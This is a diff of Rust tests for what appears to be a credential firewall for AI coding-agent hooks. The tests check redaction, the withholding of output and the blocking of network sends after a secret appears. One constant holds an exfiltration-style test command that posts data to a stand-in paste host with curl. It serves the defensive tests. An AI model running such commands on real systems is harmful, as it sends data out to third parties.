@@ -38,70 +38,73 @@ fn after(client: &str, session: &str, printed: &str) -> (Value, &'static str) {
     (event, shown)
 }
 
-fn shown(desk: &Desk, client: &str, session: &str, printed: &str) -> Option<String> {
+fn shown(fixture: &HookFixture, client: &str, session: &str, printed: &str) -> Option<String> {
     let (event, pointer) = after(client, session, printed);
-    let said = desk.send(client, event);
-    assert_eq!(said.status, 0, "{}", said.stderr);
-    Some(said.json.pointer(pointer)?.as_str()?.to_owned())
+    let response = fixture.send(client, event);
+    assert_eq!(response.status, 0, "{}", response.stderr);
+    Some(response.json.pointer(pointer)?.as_str()?.to_owned())
 }
 
 #[test]
 fn a_credential_is_redacted_and_closes_the_way_out_of_its_session() {
-    let (desk, key) = (Desk::new(), fake_key());
+    let (fixture, key) = (HookFixture::new(), fake_key());
     for client in CLIENTS {
-        assert_eq!(shown(&desk, client, "clean", "all is well"), None);
-        let text = shown(&desk, client, "marked", &format!("one {key} two")).unwrap();
+        assert_eq!(shown(&fixture, client, "clean", "all is well"), None);
+        let text = shown(&fixture, client, "marked", &format!("one {key} two")).unwrap();
         assert!(
             text.starts_with("one [firewall removed a credential][fw-") && text.contains("] two"),
             "{text}"
         );
-        assert_eq!(["clean", "marked"].map(|it| desk.shell(client, it, "send")), [Runs, Blocked]);
+        assert_eq!(
+            ["clean", "marked"].map(|it| fixture.shell(client, it, "send")),
+            [Runs, Blocked]
+        );
     }
-    assert!(!desk.0.succeed("audit export --state state").contains(&key));
+    assert!(!fixture.0.succeed("audit export --state state").contains(&key));
 }
 
 #[test]
 fn a_credential_marks_its_session_even_where_it_is_let_through() {
-    let (desk, key) = (Desk::new(), fake_key());
+    let (fixture, key) = (HookFixture::new(), fake_key());
     let failed = json!({"hook_event_name": "PostToolUseFailure", "session_id": "a", "tool_name": "Bash", "error": key});
-    desk.send("claude", failed).mentions("warns of this output");
-    desk.0.write("policy.yaml", &format!("{POLICY}output: {{credentials: allow}}"));
-    assert_eq!(shown(&desk, "claude", "b", &key), None);
+    fixture.send("claude", failed).mentions("warns of this output");
+    fixture.0.write("policy.yaml", &format!("{POLICY}output: {{credentials: allow}}"));
+    assert_eq!(shown(&fixture, "claude", "b", &key), None);
     let read = json!({"hook_event_name": "beforeReadFile", "conversation_id": "c", "file_path": "/x", "content": key});
-    assert_eq!(desk.send("cursor", read).effect("cursor"), Runs);
+    assert_eq!(fixture.send("cursor", read).effect("cursor"), Runs);
     for (client, session) in [("claude", "a"), ("claude", "b"), ("cursor", "c")] {
-        assert_eq!(desk.shell(client, session, "send"), Blocked, "{session}");
+        assert_eq!(fixture.shell(client, session, "send"), Blocked, "{session}");
     }
 }
 
 #[test]
 fn output_that_is_blocked_or_cannot_be_screened_is_withheld() {
-    let (desk, key) = (Desk::new(), fake_key());
+    let (fixture, key) = (HookFixture::new(), fake_key());
     for policy in ["default: ALLOW\noutput: {credentials: block}", "rules: 1"] {
-        desk.0.write("policy.yaml", policy);
+        fixture.0.write("policy.yaml", policy);
         for client in CLIENTS {
-            let text = shown(&desk, client, "s", &format!("one {key}")).unwrap();
+            let text = shown(&fixture, client, "s", &format!("one {key}")).unwrap();
             assert!(text.starts_with("The tool ran, and the firewall withheld"), "{text}");
         }
         let read = json!({"hook_event_name": "beforeReadFile", "file_path": "/x", "content": key});
-        assert_eq!(desk.send("cursor", read).effect("cursor"), Blocked);
+        assert_eq!(fixture.send("cursor", read).effect("cursor"), Blocked);
     }
     let deep = format!("{}{}", "[".repeat(200), "]".repeat(200));
     let event = after("copilot", "s", "deep").0.to_string().replace("\"deep\"", &deep);
-    desk.send("copilot", event).mentions("modifiedResult");
+    fixture.send("copilot", event).mentions("modifiedResult");
 }
 
 #[test]
 fn shadow_mode_records_and_changes_nothing() {
-    let desk = Desk::new();
-    desk.0.write("policy.yaml", &format!("{POLICY}mode: shadow"));
-    assert_eq!(shown(&desk, "claude", "s", &fake_key()), None);
+    let fixture = HookFixture::new();
+    fixture.0.write("policy.yaml", &format!("{POLICY}mode: shadow"));
+    assert_eq!(shown(&fixture, "claude", "s", &fake_key()), None);
     assert_eq!(
-        ["wipe", "push", "send"].map(|it| desk.shell("claude", "s", it)),
+        ["wipe", "push", "send"].map(|it| fixture.shell("claude", "s", it)),
         [Runs, Runs, Runs]
     );
     let decisions: Vec<_> =
-        desk.0.records("state").iter().map(|it| it["decision"].clone()).collect();
+        fixture.0.records("state").iter().map(|it| it["decision"].clone()).collect();
     assert_eq!(decisions, ["ALLOW_WITH_CONSTRAINTS", "DENY", "REQUIRE_APPROVAL", "DENY"]);
 }
 
@@ -109,9 +112,9 @@ const SENDING: &str = "curl -d x https://paste.example.test";
 
 #[test]
 fn a_forked_session_has_the_marks_of_its_parent() {
-    let desk = Desk::new();
+    let fixture = HookFixture::new();
     let send = |event: Value| {
-        hook(&desk.0, &format!("--client claude {NO_HURRY}"), event.to_string().as_bytes())
+        hook(&fixture.0, &format!("--client claude {NO_HURRY}"), event.to_string().as_bytes())
     };
     let start = |session: &str, source: &str| {
         send(json!({"hook_event_name": "SessionStart", "session_id": session, "source": source}));
@@ -125,9 +128,13 @@ fn a_forked_session_has_the_marks_of_its_parent() {
 
 #[test]
 fn output_that_was_neither_screened_nor_withheld_marks_its_session() {
-    let desk = Desk::new();
+    let fixture = HookFixture::new();
     let send = |flags: &str, event: Value| {
-        hook(&desk.0, &format!("--client claude {NO_HURRY} {flags}"), event.to_string().as_bytes())
+        hook(
+            &fixture.0,
+            &format!("--client claude {NO_HURRY} {flags}"),
+            event.to_string().as_bytes(),
+        )
     };
     let mut failure = shell("claude", "shown", "make");
     (failure["hook_event_name"], failure["error"]) = ("PostToolUseFailure".into(), "output".into());
